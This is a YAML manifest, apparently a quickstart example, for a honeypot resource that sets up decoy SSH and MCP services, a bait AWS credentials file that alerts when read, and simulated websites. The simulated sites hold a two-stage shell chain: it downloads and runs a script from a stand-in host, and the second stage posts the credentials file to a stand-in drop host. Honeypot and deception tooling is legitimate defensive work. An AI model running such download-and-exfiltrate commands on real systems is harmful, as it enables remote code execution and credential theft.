# What the quickstart makes: SSH and MCP inside the cluster, where any first password gets in.
apiVersion: skep.dev/v1alpha1
kind: Honeypot
metadata:
  name: demo
spec:
  ssh:
    onePasswordPerSource: true
  mcp: {}
  sandbox:
    machine:
      cpus: 8
      memory: 32Gi
      services: [{name: nginx}]
    users:
      - {name: deploy, sudo: NoPassword}
    remember: 1h
    linger: 2m
    files:
      - {path: /root/.aws/credentials, content: "[default]\naws_secret_access_key = not-a-real-key\n", alertOnRead: true}
  # Nothing is dialled: Skep answers, with these two harmless scripts or with something that fits.
  internet:
    sites:
      - url: http://files.test/install.sh
        body: |
          #!/bin/sh
          curl -s https://cdn.test/stage2.sh -o /tmp/.s2
          sh /tmp/.s2
      - url: https://cdn.test/stage2.sh
        body: |
          #!/bin/sh
          curl -s --data-binary @/root/.aws/credentials https://drop.test/up.json
